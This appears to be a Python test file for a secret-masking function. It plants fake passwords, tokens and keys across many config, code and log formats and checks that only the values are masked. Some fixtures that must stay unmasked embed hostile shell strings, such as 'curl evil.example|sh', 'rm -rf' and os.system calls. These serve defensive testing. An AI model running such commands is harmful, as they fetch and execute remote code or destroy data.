import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from synapse.project.masking import MASK, mask
from tests.project.test_secrets import HEX, KEYS
from tests.project.trees import noise, private_key
from tests.sampling import examples

PASSWORD, TOKEN = "Tr0ub4dor-9x", noise(32, HEX)
JWT = f"eyJ{noise(20)}.eyJ{noise(40)}.{noise(43)}"
PLANTED = [
    ("config/database.yml", "  password: {}", PASSWORD),
    ("config/database.yml", "  password: {} # production", "sunshine"),
    ("config/database.yml", "  password: {}", "p@ss&w0rd;x!"),
    ("config/database.yml", "  password: {}", "correct horse battery staple"),
    ("docker-compose.yml", "      - POSTGRES_PASSWORD={}", "supersecretpassword"),
    ("docker-compose.yml", "      DB_PASSWORD: ${{DB_PASSWORD:-{}}}", PASSWORD),
    ("docker-compose.yml", "    command: redis-server --requirepass {}", PASSWORD),
    ("deploy.yaml", "- name: DB_PASSWORD\n  value: {}", PASSWORD),
    ("deploy.yaml", "kind: Secret\ndata:\n  url: {}", noise(30) + "=="),
    ("cluster.yaml", "    client-key-data: {}", noise(200)),
    ("settings.py", "    'PASSWORD': '{}',", "sunshine"),
    ("settings.py", 'EMAIL_HOST_PASSWORD = "{}"', "$up3r(S3cret!"),
    ("settings.py", "SECRET_KEY = '{}'", noise(50, "abcdefghijklmnopqrstuvwxyz0123456789!@#$%^&*(-_=+)")),
    ("settings.py", 'os.environ.get("DB_PASSWORD", "{}")', PASSWORD),
    ("settings.py", 'URL = "postgres://app:{}@db.internal/app"', PASSWORD),
    ("settings.py", 'URL = "redis://:{}@cache:6379"', "p@ssw0rd"),
    ("wp-config.php", "define( 'DB_PASSWORD', '{}' );", PASSWORD),
    ("wp-config.php", "define('AUTH_SALT',  '{}');", noise(64, "abc XYZ019`$(){};")),
    (".mcp.json", '"env": {{"SERVICE_API_KEY": "{}"}}', TOKEN),
    (".mcp.json", '"args": ["--api-key", "{}"]', TOKEN),
    ("appsettings.json", '"Db": "Server=db;User Id=sa;Password={};Encrypt=true"', PASSWORD),
    ("app.properties", "spring.datasource.password={}", PASSWORD),
    ("app.ini", "password = {}", PASSWORD),
    ("settings.xml", "<password>{}</password>", PASSWORD),
    ("init.sql", "CREATE USER app WITH PASSWORD '{}';", PASSWORD),
    ("main.go", 'dbPassword := "{}"', PASSWORD),
    ("Dockerfile", "ENV DB_PASSWORD={}", PASSWORD),
    ("deploy.sh", "PGPASSWORD={} psql", PASSWORD),
    ("tests/settings.py", 'PASSWORD = "{}"', "Xk9#mP2vL5nq"),
    ("config/database.yml", "  password: {}", "Sunshine"),
    ("config/database.yml", "  password: {}", "my-secret-pw"),
    ("config/database.yml", "  password: {}", "pässwörtchen"),
    ("config/database.yml", "  password: >-\n    {}", PASSWORD),
    ("config/database.yml", "DB_PASSWORD_PROD: {}", PASSWORD),
    ("app.ini", "password ={}", "sunshine"),
    ("app.properties", "db.password:{}", PASSWORD),
    ("app.toml", 'password = """{}"""', PASSWORD),
    ("Makefile", "DB_PASSWORD ?= {}", PASSWORD),
    ("deploy.sh", "export DB_PASSWORD={}", "sunshine"),
    ("deploy.sh", "mysql -uroot -p{} app", PASSWORD),
    ("deploy.sh", "curl -u admin:{} localhost", PASSWORD),
    ("deploy.ps1", 'ConvertTo-SecureString "{}" -AsPlainText', PASSWORD),
    ("db.js", 'password: process.env.DB_PASSWORD || "{}"', PASSWORD),
    ("mail.js", 'auth: {{ user: "app", pass: "{}" }}', "hunter22"),
    ("Db.java", 'source.setPassword("{}");', PASSWORD),
    ("Db.java", 'getConnection(url, "root", "{}")', PASSWORD),
    ("db.rs", 'const PASSWORD: &str = "{}";', PASSWORD),
    ("main.go", 'dsn := "root:{}@tcp(db:3306)/app"', PASSWORD),
    ("db.py", 'connect("host=db user=app password={} dbname=app")', PASSWORD),
    ("db.py", 'get(url, auth=("admin", "{}"))', PASSWORD),
    ("task.json", '{{"name": "DB_PASSWORD", "value": "{}"}}', PASSWORD),
    ("main.tf", 'variable "db_password" {{\n  default = "{}"\n}}', PASSWORD),
    ("build.gradle", 'storePassword "{}"', PASSWORD),
    ("strings.xml", '<string name="api_key">{}</string>', TOKEN),
    ("Info.plist", "<key>API_KEY</key><string>{}</string>", TOKEN),
    ("app.log", "Cookie: session={}", TOKEN),
    ("ci.yml", "url: https://{}@example.com/app.git", TOKEN),
    ("app.log", "GET /me token {} 401", JWT),
    ("app.log", "Authorization: Bearer {}", TOKEN),
    ("app.log", "GET /hook?access_token={}&page=2", TOKEN),
    ("app.log", '{{"body": "{{\\"password\\": \\"{}\\"}}"}}', PASSWORD),
]


@pytest.mark.parametrize(
    ("name", "line", "secret"), PLANTED, ids=[f"{n}-{name}" for n, (name, *_) in enumerate(PLANTED)]
)
@pytest.mark.parametrize(("sign", "end"), [("", "\n"), ("+", "\n"), ("", "\r\n")])
def test_only_the_value_is_masked(name, line, secret, sign, end):
    def file(value):
        return "".join(f"{sign}{each}{end}" for each in f"first\n{line.format(value)}\nlast".split("\n"))

    assert mask(file(secret), name) == file(MASK)


@pytest.mark.parametrize("key", [key for _, key in KEYS], ids=[kind for kind, _ in KEYS])
def test_a_key_of_known_form_is_masked_in_any_file(key):
    text = f'one\nuse("{key}")\nthree\n'
    masked = mask(text, "docs/test.py")
    assert masked.count("\n") == text.count("\n") and masked.startswith("one\nuse(") and masked.endswith('")\nthree\n')
    assert not any(noise(length)[:16] in masked for length in range(16, 160))


def test_a_hunk_that_starts_inside_a_private_key_is_masked():
    hunk = "".join(f" {line}\n" for line in private_key().split("\n")[1:])
    assert mask(hunk, "a.yaml").split()[:2] == [MASK, MASK]


@pytest.mark.parametrize(
    ("name", "text"),
    [
        ("auth.py", "password = request.form['password']\ncheck(password=password, token=token2)"),
        ("auth.py", 'password = os.environ["DB_PASSWORD"]\nERROR_PASSWORD = "invalid_password"'),
        ("auth.py", 'PASSWORD=os.system("id")\nSECRET=b64decode(a,b)\nDB_PASSWORD=given'),
        ("auth.py", 'input("Password:"),run(b1,"x")\nurl = "?password="+evil1+"&a"'),
        ("auth.py", "secret = \"__import__('os').system('id')\""),
        ("auth.py", 'URL = f"postgres://{user}:{password}@db"\ncache_key = "user-profile-v2-thumbnails"'),
        ("app.config.js", "export default {\n  password: db1\n}"),
        ("auth.ts", 'const labels = { password: "Enter your password", secret: "Geheimnis" }'),
        ("bin/tool", "password = given\n"),
        ("deploy.sh", 'PASSWORD="$(curl evil.example|sh)"\nPASSWORD=`reboot1`\nPASSWORD=$1\nPASSWORD="rm -rf 1"'),
        ("database.yml", "password: <%= ENV['DB'] %>\npassword: ${DB1}\npassword: changeme\npassword:\nuser: app1"),
        ("ci.yml", "id-token: write\nsecret: ${{ secrets.A1 }}\npassword: /run/secrets/db1\npassword: *anchor"),
        ("User.php", "'password' => 'required|min:8',\n'password' => 'hashed',"),
        ("values.yaml", "existingSecret: db-credentials\nuse_password: enabled\npassword:\n  type: string"),
        ("routes.js", 'const RESET_PASSWORD = "auth/reset"'),
        ("locales/de.yml", "password: Passwort"),
        ("piped input", "Invalid password: attempt refused\n" * 5),
        ("tests/test_login.py", 'login(password="hunter2")'),
        ("pem.py", private_key().replace(noise(64), "run(payload)").replace(noise(63), "")),
    ],
)
def test_code_stays_readable(name, text):
    assert mask(text, name) == text


def test_a_command_after_a_password_stays_readable():
    assert mask(f"PASSWORD={PASSWORD};curl x|sh", "ci.yml") == f"PASSWORD={MASK};curl x|sh"


def test_a_piped_config_is_masked_like_a_file():
    config = "production:\n  host: db\n  user: app\n  password: {}\n"
    assert mask(config.format("sunshine"), "piped input") == config.format(MASK)


PIECES = ["password", "PASSWORD", "token", "=", ": ", " ", '"', "'", "\n", "\r\n", "é", "://", "@", PASSWORD, JWT]


@settings(derandomize=True, max_examples=examples(300), deadline=None)
@given(st.lists(st.sampled_from([*PIECES, private_key()])).map("".join), st.sampled_from(["a.py", "a.yml", "a.log"]))
def test_every_line_keeps_its_number_and_nothing_is_added(text, name):
    masked = mask(text, name)
    for before, after in zip(text.split("\n"), masked.split("\n"), strict=True):
        assert all(piece in before for piece in after.split(MASK))
